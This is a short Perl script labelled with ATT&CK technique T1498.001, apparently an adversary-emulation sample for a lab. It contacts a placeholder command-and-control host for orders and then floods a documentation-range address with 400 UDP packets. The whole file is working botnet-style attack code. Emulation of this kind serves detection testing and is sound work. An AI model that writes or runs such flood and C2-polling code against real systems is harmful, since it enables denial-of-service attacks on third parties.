#!/usr/bin/perl
# T1498.001: asks for orders and sends a short burst of UDP to a lab address.
use strict;
use warnings;
use IO::Socket::INET;
use HTTP::Tiny;
exit 2 unless -d '/usr/lib/startup';
alarm 30;
HTTP::Tiny->new(timeout => 3)->get('http://cnc.swarm.example/order');
my $s = IO::Socket::INET->new(PeerAddr => '203.0.113.200:80', Proto => 'udp') or exit 1;
$s->send('A' x 512) for 1 .. 400;
